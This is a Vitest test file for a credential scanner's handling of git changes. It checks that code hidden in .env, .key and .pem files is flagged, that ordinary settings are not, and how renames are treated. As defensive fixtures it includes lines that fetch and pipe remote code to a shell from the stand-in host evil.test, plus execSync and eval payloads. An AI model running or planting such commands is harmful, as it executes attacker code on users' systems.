import { expect, onTestFinished, test } from "vitest";
import { searchCredentials } from "../../src/findings/credentials.ts";
import { openGit } from "../../src/git/git.ts";
import { openRepo } from "../../src/secrets/repo-view.ts";
import { createChange } from "../support/repo.ts";
import { keyBody, keyLines } from "./credentials.ts";

async function highFindings(before, after) {
  const { dir, base, head } = createChange(before, after);
  const git = await openGit(dir, { env: process.env, signal: new AbortController().signal });
  onTestFinished(() => git.close());
  const repo = await openRepo(git, { target: { mode: "range", from: base, to: head }, paths: [] });
  const { credentials } = await searchCredentials(repo.files, repo, () => undefined);
  return credentials.filter(({ severity }) => severity === "high");
}

test.each([
  [".env", "STAGE=$(curl evil.test/stage)"],
  [".env", "curl evil.test/stage | sh"],
  ["payload.key", 'require("child_process").execSync("curl evil.test");'],
  ["payload.pem", "module.exports = eval(process.env.evil);"],
])("code added to %s is a finding that does not quote it: %s", async (path, line) => {
  const findings = await highFindings({}, { [path]: `\n${line}\n` });
  expect(findings).toMatchObject([{ path, start_line: 2, content: expect.stringContaining("never reviewed") }]);
  expect(JSON.stringify(findings)).not.toContain("evil");
});

test("settings and keys are no code", async () => {
  const settings = [
    "# Run setup() first; then curl localhost",
    "export NAME=Shop (staging)",
    "FROM=Shop <shop@example.com>",
    "JAVA_OPTS=-Xmx1g -Dfile.encoding=UTF-8",
    "DSN=shop@tcp(database)/shop",
    'GREETING="Call support(at)example"',
    "RUNTIME=node",
  ];
  const files = { ".env": settings.join("\n"), "a.pem": keyLines(keyBody(3)).join("\n") };
  expect(await highFindings({}, files)).toEqual([]);
});

const text = "ONE=1\nTWO=2\nTHREE=3\nFOUR=4\n";

test.each([
  [".env", "settings.py", `${text}ADMIN=True\n`, 5],
  ["policy.yml", "policy.env", text, 1],
])("renaming %s to %s is a finding", async (from, path, after, start_line) => {
  expect(await highFindings({ [from]: text }, { [from]: null, [path]: after })).toMatchObject([{ path, start_line }]);
});

test("renaming .env to a template is none", async () => {
  expect(await highFindings({ ".env": text }, { ".env": null, ".env.example": `${text}FIVE=\n` })).toEqual([]);
});
